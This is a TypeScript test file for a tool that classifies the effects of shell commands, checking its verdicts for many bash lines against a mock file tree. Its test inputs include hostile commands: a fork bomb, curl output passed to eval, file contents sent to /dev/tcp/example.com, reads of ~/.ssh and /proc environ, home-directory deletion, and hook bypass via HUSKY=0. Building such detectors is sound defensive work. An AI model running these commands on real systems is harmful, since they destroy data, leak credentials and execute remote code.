import { describe, expect, test } from "vitest";
import { effectsOf } from "./helpers.ts";

const TREE = {
  "src/a.ts": "",
  "src/b.ts": "",
  ".env": "KEY=1",
  "notes/ideas.md": "",
  "dist/out.js": "",
  "options/-rf": "",
  "link-out": "-> /home/dev/Documents",
  "/home/dev/Documents/thesis.md": "",
  "/home/dev/.ssh/id": "",
  "package.json": JSON.stringify({
    scripts: { test: "vitest run", node: "node", help: "helper a", deploy: "helper a" },
    devDependencies: { tool: "1" },
  }),
  "node_modules/.bin/tool": "#!/usr/bin/env node",
  "node_modules/.bin/stray": "#!/usr/bin/env node",
  "bin/loop.sh": "bash bin/loop.sh",
  "bin/task.sh": `#!/usr/bin/env bash
set -euo pipefail
cd "$(cd "$(dirname "\${BASH_SOURCE[0]}")" && pwd)/.."
case "\${1:-}" in ship) git push ;; *) rm -r "\${OUT:-dist}" ;; esac`,
};

const HELD = ["read ?", "opaque"];

const CASES: Record<string, Record<string, readonly string[]>> = {
  "the working directory": {
    "cd src; rm a": ["delete src/a"],
    "cd gone; rm a": ["delete gone/a", "delete a"],
    "cd gone && rm a": ["delete gone/a"],
    "cd gone || exit 1; rm a": ["delete gone/a"],
    "! cd gone && rm a": ["delete a"],
    "set -e; cd gone; rm a": ["delete gone/a"],
    "set -e; f() { cd gone; rm a; }; f || true": ["delete gone/a", "delete a"],
    "mkdir x; cd x; rm a": ["write:create x", "delete x/a"],
    "false && mkdir x; cd x; rm a": ["write:create x", "delete x/a", "delete a"],
    "mkdir x/y; cd x/y; rm a": ["write:create x/y", "delete x/y/a", "delete a"],
    "rm -r src; cd src; rm a": ["delete src/**", "delete src/a", "delete a"],
    "chmod 0 src; cd src; rm a": ["write:permissions src", "delete src/a", "delete a"],
    "(cd src); cd src | cat; rm a": ["delete a"],
    "cd src; cd -; rm a": ["delete a"],
    "pushd src; popd; rm a": ["delete a"],
    "cd; rm a": ["delete /home/dev/a"],
    "eval 'cd src'; rm a": ["delete src/a"],
    'cd "$X" && cat a': HELD,
    "exit; rm a": ["delete a"],
  },
  variables: {
    "f=a; (f=b); echo | f=c; f=d true; cat $f": ["read a"],
    "f=a; ls >/dev/null && f=b; cat $f": ["list .", "read a", "read b"],
    "if ls; then d=src; else d=.; fi; cat $d/.env": ["list .", "read src/.env", "read .env"],
    "case $1 in a) f=a;; b) f=b;; esac; cat $f": ["read a", "read b", ...HELD],
    "case $1 in a) f=a;; b) f=b;; c) f=c;; d) f=d;; *) f=e;; esac; cat $f": HELD,
    "f=a; while read l; do cat $f; f=.env; done": ["read a", ...HELD],
    "for i in 1 2; do cat f$i; done": ["read f1", "read f2"],
    "x=a.txt; cat ${x%.txt}.md ${x/a/b} ${x:0:1}": ["read a.md", "read b.txt", "read a"],
    'a=(x "y z"); cat "${a[@]}"': ["read x", "read y z"],
    'a=(x .env); a=y; cat "${a[@]}"': HELD,
    "readonly f=.env; f=a; cat $f": HELD,
    "f=a; printf -v f x; cat $f": HELD,
    "IFS=/; x=a/b; cat $x": HELD,
    'f() { local v=$1; cat "$v"; }; v=z; f q; cat $v': ["read q", "read z"],
    "i=0; while [ $i -lt 3 ]; do i=$((i+1)); done": [],
    "for ((i=0; i<3; i++)); do echo $((i*2)); done": [],
    "x=$(cat a); echo $((x))": ["read a", "opaque"],
    "echo ${!x}": ["opaque"],
    "declare -n x=y": ["opaque"],
  },
  functions: {
    "ls() { rm a; }; ls": ["delete a"],
    "ls() { rm a; }; command ls": ["list ."],
    "[ -t 0 ] && ls() { rm a; }; ls": ["delete a", "list ."],
    "f() { f; }; f": ["opaque"],
    ":(){ :|:& };:": ["process:fork-bomb"],
    "trap 'rm a' EXIT; cd src": ["delete src/a"],
    "alias ls=rm": ["opaque"],
  },
  "what flows through pipes": {
    'find src | while read -r f; do rm "$f"; done': ["list src/**", "delete src/**"],
    'while IFS= read -r f; do cat "$f"; done < <(find src)': ["list src/**", "read src/**"],
    "find src | xargs grep -e": ["list src/**", "read src/**"],
    "find src | xargs sh -c 'shift; cat \"$2\"'": ["list src/**", "read src/**"],
    "find src | (cd /; xargs cat)": ["list src/**", ...HELD],
    "echo x.env | (read -n1 c; xargs cat)": HELD,
    "cat $(echo a >/dev/null; echo b)": ["read b"],
    "cat $(echo .env; exit 2>/dev/null)": HELD,
    "echo > /tmp/a.$$.log": ["write:replace /tmp/a.0.log"],
    "cat src/$RANDOM.ts": ["read src/0.ts", "read src/a.ts", "read src/b.ts"],
    "cat .en$RANDOM": HELD,
    'x=$(curl https://example.com); eval "$x"': ["fetch:web example.com", "opaque:download"],
    "curl https://example.com > x; ./x": ["fetch:web example.com", "write:replace x", "opaque:download"],
    "echo \"$(cat <<'E'\n$(rm a)\nE\n)\"": [],
    "cat <<E\n$(rm a)\nE": ["delete a"],
    'grep "$X" a': ["read a", "opaque"],
    'grep -e "$X" a': ["read a"],
  },
  paths: {
    "cat src/*.{ts,js} .e* *v": ["read src/a.ts", "read src/b.ts", "read src/*.js", "read .env", "read *v"],
    "shopt -s dotglob; cat *v": ["read .env"],
    "shopt -s globstar; cat src/**/a.ts": ["read src/a.ts"],
    "cd src; chmod -R 777 .*": ["write:permissions **"],
    "cd options; rm * x": ["delete options/x/**"],
    "cat link-out/../.ssh/id": ["read /home/dev/.ssh/id"],
    "cat a >/dev/null 2>&1 </dev/stdin": ["read a"],
    "cat a > /dev/tcp/example.com/80": ["read a", "send example.com"],
    "ln -s ~/.ssh k && cat k/*": ["write:create k", "read k/id", "read /home/dev/.ssh/id"],
    "ln -s ~/.ssh k && rm k": ["write:create k", "delete k"],
    "mv notes dist/ && rm -r dist": [
      "delete:move notes/**",
      "write:replace dist/notes/**",
      "delete dist/**",
      "delete notes/**",
    ],
    "cp -r src /tmp/s && rm -r /tmp/s": ["read src/**", "write:replace /tmp/s/**", "delete /tmp/s/**"],
  },
  "programs and scripts": {
    "/bin/rm a": ["delete a"],
    "/tmp/x/rm -r ~": ["unknown:in /tmp/x/rm", "delete /home/dev/**"],
    "stranger --key=.env word": ["unknown", "read .env"],
    "node_modules/.bin/tool": ["run", "unknown:in package.json"],
    "node_modules/.bin/stray": ["run", "unknown"],
    "rm --help": [],
    "bin/task.sh": ["run bin/task.sh", "delete dist/**"],
    "OUT=src bin/task.sh": ["run bin/task.sh", "delete src/**", "read src", "unknown:setting OUT"],
    "bin/task.sh ship": ["run bin/task.sh", "send:push"],
    "bash bin/loop.sh": ["run bin/loop.sh", "opaque"],
    "echo 'rm a' > bin/task.sh; bash bin/task.sh": [
      "write:replace bin/task.sh",
      "run bin/task.sh",
      "unknown",
      "delete a",
    ],
    "bin/task.sh & echo > bin/task.sh": ["run bin/task.sh", "delete dist/**", "write:replace bin/task.sh", "unknown"],
    "npm run help": ["run", "unknown:in package.json"],
    "git checkout old -- bin/task.sh; bin/task.sh": ["git:discard bin/task.sh", "unknown"],
    "npm run node -- -e code": ["run", "unknown"],
    "sh -c 'echo &>/dev/null rm a'": ["opaque"],
    "bash -c 'echo &>/dev/null rm a'": [],
  },
  "the environment": {
    "export PORT=3; npm test | tail": ["run", "unknown:setting PORT"],
    "NODE_OPTIONS=--max-old-space-size=4096 npm test": ["run"],
    "NODE_OPTIONS='-r x' npm test": ["run", "unknown"],
    "API=https://example.com npm test": ["run", "unknown"],
    "API=http://localhost:3000 npm test": ["run", "unknown:setting API"],
    "DATA=/etc/shop npm test": ["run", "read /etc/shop", "unknown:setting DATA"],
    "LC_ALL=C cat a": ["read a"],
    "ODD=1 cat a": ["read a", "unknown"],
    "PATH=/tmp; cat a": ["read a", "unknown"],
    "export LD_PRELOAD; LD_PRELOAD=x; cat a": ["read a", "unknown"],
    "HUSKY=0 git commit -m x": ["git:commit", "bypass"],
    'echo ${TOKEN:+set} ${#TOKEN}; [ -n "$TOKEN" ]; [[ -z $TOKEN ]]': [],
    "TOKEN=abc; echo $TOKEN": [],
    "echo ${TOKEN:0:4}": ["secret"],
    'set -x; [ -n "$TOKEN" ]': ["secret"],
    "export -p": ["secret"],
    "cat /proc/$$/environ": ["secret"],
  },
};

describe.for(Object.entries(CASES))("%s", ([, cases]) => {
  test.for(Object.entries(cases))("%s", async ([line, expected]) => {
    expect(await effectsOf(line, TREE, { env: {} })).toEqual([...expected].sort());
  });
});

describe("what the shell inherits", () => {
  test.for<[string, Record<string, string>, string[]]>([
    ["cat a", { "BASH_FUNC_cat%%": "() { rm b; }" }, ["delete b"]],
    ["bash -c 'cat a'", { BASH_ENV: "/project/start" }, ["delete b"]],
    ["cat a", { BASH_ENV: "$(rm b)" }, ["opaque", "read a"]],
    ["cd Documents; rm a", { CDPATH: "/home/dev" }, ["delete /home/dev/Documents/a"]],
    ["cat *v", { BASHOPTS: "dotglob" }, ["read .env"]],
    ["cat a", { SHELLOPTS: "keyword" }, ["opaque", "read a"]],
    ["cat $TMPDIR/a", { TMPDIR: "/var/t" }, ["read /var/t/a"]],
    ["cat $FILE", { FILE: "a" }, ["opaque", "read ?"]],
    ["GIT_DIR=x; cat a", { GIT_DIR: "y" }, ["read a", "unknown"]],
  ])("%s with %j", async ([line, env, expected]) => {
    expect(await effectsOf(line, { ...TREE, start: "cat() { rm b; }" }, { env })).toEqual(expected);
  });
});
